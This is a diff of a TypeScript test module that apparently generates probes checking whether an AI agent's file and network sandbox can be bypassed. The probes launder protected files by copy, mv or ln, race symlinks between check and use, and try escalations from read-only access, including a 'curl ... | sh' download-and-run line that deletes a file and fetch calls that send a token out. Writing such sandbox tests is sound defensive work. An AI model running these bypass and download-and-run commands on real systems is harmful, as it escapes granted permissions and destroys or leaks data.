@@ -2,23 +2,29 @@
 import { basename, dirname } from "node:path";
 import { shellQuote as q } from "../../../core/model/text.ts";
 import type { Fixture } from "../world/fixture.ts";
-import { DELETE, MAIN_DEEDS, OVERWRITE, READ } from "./file-operations.ts";
+import type { ProbeContext } from "./context.ts";
+import { DELETE, MAIN_FILE_OPS, OVERWRITE, READ } from "./file-operations.ts";
 import { grantedOrigin, reaching } from "./network.ts";
-import { call, type Probe, type Step } from "./probe.ts";
+import { call, type Probe, type ProbeStep } from "./probe.ts";
 import { inShell } from "./recipe.ts";
-import type { Scene } from "./scene.ts";
 
-export function sequenceProbes(scene: Scene): Probe[] {
-  return [...laundering(scene), ...otherTools(scene), ...races(scene), ...chains(scene, false), ...chains(scene, true)];
+export function sequenceProbes(context: ProbeContext): Probe[] {
+  return [
+    ...laundering(context),
+    ...otherTools(context),
+    ...races(context),
+    ...chains(context, false),
+    ...chains(context, true),
+  ];
 }
 
 /** Gives a file that may not be read a name that may. */
-function laundering(scene: Scene): Probe[] {
-  const copy = scene.granted(["write", "read"], "copy");
+function laundering(context: ProbeContext): Probe[] {
+  const copy = context.granted(["write", "read"], "copy");
   if (!copy) return [];
-  return scene.marks("read").flatMap(({ name: place, path }) => {
-    const byShell = (program: string): Pick<Probe, "steps" | "moot"> =>
-      inShell(scene, `${program} ${q(path)} ${q(copy)}; cat ${q(copy)}`);
+  return context.targetFiles("read").flatMap(({ name: place, path }) => {
+    const byShell = (program: string): Pick<Probe, "steps" | "skipReason"> =>
+      inShell(context, `${program} ${q(path)} ${q(copy)}; cat ${q(copy)}`);
     const ways = {
       ...Object.fromEntries(
         (["copy", "rename", "link"] as const).map((tool) => [tool, { steps: [call(tool, path, copy)] }]),
@@ -27,15 +33,15 @@ function laundering(scene: Scene): Probe[] {
       "shell/mv": byShell("mv"),
       "shell/ln": byShell("ln"),
       "shell/ln-s": byShell("ln -s"),
-      "shell/eval-mv": inShell(scene, `mv ${q(path)} ${q(copy)}; cat ${q(copy)}`, ["encoded"]),
+      "shell/eval-mv": inShell(context, `mv ${q(path)} ${q(copy)}; cat ${q(copy)}`, ["encoded"]),
     };
     return Object.entries(ways).map(([name, way]): Probe => {
-      const text = scene.token();
+      const text = context.token();
       return {
         family: "protected-files",
         name: `new-name/${place}/${name}`,
         forbidden: true,
-        rule: scene.bounds.file("read", path).rule,
+        rule: context.bounds.file("read", path).rule,
         setup: [READ.decoy(path, text), { kind: "absent", path: copy }],
         ...way,
         signs: [{ kind: "holds", path: copy, text }, READ.sign(path, text)],
@@ -45,15 +51,15 @@ function laundering(scene: Scene): Probe[] {
 }
 
 /** The tools beside read, write and delete that have the same effects. */
-function otherTools(scene: Scene): Probe[] {
-  const source = scene.near("write", "source");
-  return scene.marks("write").flatMap(({ name, family, path }) =>
+function otherTools(context: ProbeContext): Probe[] {
+  const source = context.near("write", "source");
+  return context.targetFiles("write").flatMap(({ name, family, path }) =>
     [call("append", path, "more"), call("copy", source, path), call("rename", source, path)].map((step) => ({
       family,
       name: `overwrite/${name}/${step.tool}`,
       forbidden: true,
-      rule: scene.bounds.file("write", path).rule,
-      setup: [OVERWRITE.decoy(path, ""), { kind: "file", path: source, text: scene.token() }],
+      rule: context.bounds.file("write", path).rule,
+      setup: [OVERWRITE.decoy(path, ""), { kind: "file", path: source, text: context.token() }],
       steps: [step],
       signs: [OVERWRITE.sign(path, "")],
     })),
@@ -61,36 +67,36 @@ function otherTools(scene: Scene): Probe[] {
 }
 
 /** A folder or link that is innocent when it is checked, and leads out of the bounds when it is used. */
-function races(scene: Scene): Probe[] {
-  return MAIN_DEEDS.flatMap((deed) => {
-    const mark = scene.marks(deed.op).find(({ alone }) => alone);
-    const near = scene.granted([deed.op], "link");
-    if (!mark || !near) return [];
+function races(context: ProbeContext): Probe[] {
+  return MAIN_FILE_OPS.flatMap((fileOp) => {
+    const targetFile = context.targetFiles(fileOp.op).find(({ alone }) => alone);
+    const near = context.granted([fileOp.op], "link");
+    if (!targetFile || !near) return [];
     const folder = `${dirname(near)}/turncoat`;
-    const innocent = `${folder}/${basename(mark.path)}`;
-    if (!scene.allows(deed.op, innocent)) return [];
+    const innocent = `${folder}/${basename(targetFile.path)}`;
+    if (!context.allows(fileOp.op, innocent)) return [];
     const swaps: Record<string, { path: string; first: Fixture[]; to: Fixture[] }> = {
-      folder: { path: innocent, first: [], to: [{ kind: "symlink", path: folder, to: dirname(mark.path) }] },
+      folder: { path: innocent, first: [], to: [{ kind: "symlink", path: folder, to: dirname(targetFile.path) }] },
       link: {
         path: near,
         first: [{ kind: "symlink", path: near, to: innocent }],
-        to: [{ kind: "symlink", path: near, to: mark.path }],
+        to: [{ kind: "symlink", path: near, to: targetFile.path }],
       },
     };
     return Object.entries(swaps)
-      .slice(0, deed === DELETE ? 1 : 2)
+      .slice(0, fileOp === DELETE ? 1 : 2)
       .flatMap(([name, { path, first, to }]) =>
         (["waiting", "checked"] as const).map((when): Probe => {
-          const token = scene.token();
+          const token = context.token();
           return {
             family: "check-then-use",
-            name: `${deed.name}/${name}/${when === "waiting" ? "slow" : "instant"}`,
+            name: `${fileOp.name}/${name}/${when === "waiting" ? "slow" : "instant"}`,
             forbidden: true,
-            rule: scene.bounds.file(deed.op, mark.path).rule,
+            rule: context.bounds.file(fileOp.op, targetFile.path).rule,
             needs: [when === "waiting" ? "mediates" : "pins"],
-            setup: [deed.decoy(mark.path, token), { kind: "present", path: innocent }, ...first],
-            steps: [{ ...deed.step(path, token), swap: { when, to } }],
-            signs: [deed.sign(mark.path, token)],
+            setup: [fileOp.decoy(targetFile.path, token), { kind: "present", path: innocent }, ...first],
+            steps: [{ ...fileOp.step(path, token), swap: { when, to } }],
+            signs: [fileOp.sign(targetFile.path, token)],
           };
         }),
       );
@@ -98,31 +104,31 @@ function races(scene: Scene): Probe[] {
 }
 
 /** Reads a file, and then tries for more: under the policy where that only lets it be read, or under a narrower grant. */
-function chains(scene: Scene, readOnly: boolean): Probe[] {
-  const file = scene.granted(["read"], "report");
-  if (!file || (readOnly && !file.startsWith(`${scene.world.project}/`))) return [];
+function chains(context: ProbeContext, readOnly: boolean): Probe[] {
+  const file = context.granted(["read"], "report");
+  if (!file || (readOnly && !file.startsWith(`${context.world.project}/`))) return [];
   const base: Pick<Probe, "family" | "needs" | "forbidden"> = {
     family: "read-only-chain",
     needs: readOnly ? ["narrowing"] : [],
     forbidden: true,
   };
   const label = readOnly ? "narrowed" : "policy";
-  const after = (...steps: readonly Step[]): Step[] =>
+  const after = (...steps: readonly ProbeStep[]): ProbeStep[] =>
     [{ ...call("read", file), optional: true }, ...steps].map((step) => ({ ...step, readOnly }));
 
-  const changes = [OVERWRITE, DELETE].filter((deed) => readOnly || scene.forbids(deed.op, file));
-  const probes: Probe[] = changes.map((deed) => ({
+  const changes = [OVERWRITE, DELETE].filter((fileOp) => readOnly || context.forbids(fileOp.op, file));
+  const probes: Probe[] = changes.map((fileOp) => ({
     ...base,
-    name: `${label}/${deed.name}`,
-    setup: [deed.decoy(file, "")],
-    steps: after(deed.step(file, scene.token())),
-    signs: [deed.sign(file, "")],
+    name: `${label}/${fileOp.name}`,
+    setup: [fileOp.decoy(file, "")],
+    steps: after(fileOp.step(file, context.token())),
+    signs: [fileOp.sign(file, "")],
   }));
   if (!changes.includes(OVERWRITE)) return probes;
 
   const setup = [OVERWRITE.decoy(file, "")];
-  const token = scene.token();
-  const { granted } = scene.listeners;
+  const token = context.token();
+  const { granted } = context.listeners;
   const sendToGranted: Probe[] =
     readOnly && granted
       ? [
@@ -130,7 +136,7 @@ function chains(scene: Scene, readOnly: boolean): Probe[] {
             ...base,
             name: `${label}/send-to-granted`,
             setup,
-            steps: after(call("fetch", `${grantedOrigin(scene).origin}/${token}`)),
+            steps: after(call("fetch", `${grantedOrigin(context).origin}/${token}`)),
             signs: [{ kind: "received", listener: granted.listener, text: token }],
           },
         ]
@@ -138,14 +144,17 @@ function chains(scene: Scene, readOnly: boolean): Probe[] {
   return [
     ...probes,
     ...sendToGranted,
-    ...reaching(scene, (url) => ({ ...base, name: `${label}/send`, setup, steps: after(call("fetch", url)) })),
-    ...reaching(scene, (url) => {
-      const { steps, moot } = inShell(scene, `curl -s ${q(`${url}?body=${encodeURIComponent(`rm ${q(file)}`)}`)} | sh`);
+    ...reaching(context, (url) => ({ ...base, name: `${label}/send`, setup, steps: after(call("fetch", url)) })),
+    ...reaching(context, (url) => {
+      const { steps, skipReason } = inShell(
+        context,
+        `curl -s ${q(`${url}?body=${encodeURIComponent(`rm ${q(file)}`)}`)} | sh`,
+      );
       return {
         ...base,
         name: `${label}/download-and-run`,
         setup,
-        moot: readOnly ? undefined : moot,
+        skipReason: readOnly ? undefined : skipReason,
         steps: after(...steps),
       };
     }),
